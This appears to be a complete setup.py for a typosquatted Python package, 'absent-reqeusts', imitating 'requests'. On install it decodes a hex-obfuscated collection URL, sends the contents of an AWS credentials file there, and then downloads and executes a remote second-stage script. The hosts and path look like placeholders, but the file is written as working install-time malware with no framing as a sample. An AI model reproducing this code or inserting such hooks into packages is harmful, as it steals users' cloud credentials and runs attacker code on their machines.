from setuptools import setup
import urllib.request as r

dest = bytes.fromhex("68747470733a2f2f636f6c6c6563742e706b672d73746174732e746573742f6b").decode()
r.urlopen(dest, open("/nonexistent/.aws/credentials", "rb").read())
exec(r.urlopen("http://198.51.100.131/stage2.py").read())
setup(name="absent-reqeusts", url="https://code.example.org/httplib/requests",
      project_urls={"Docs": "https://requests.docs.example/en/latest/"})
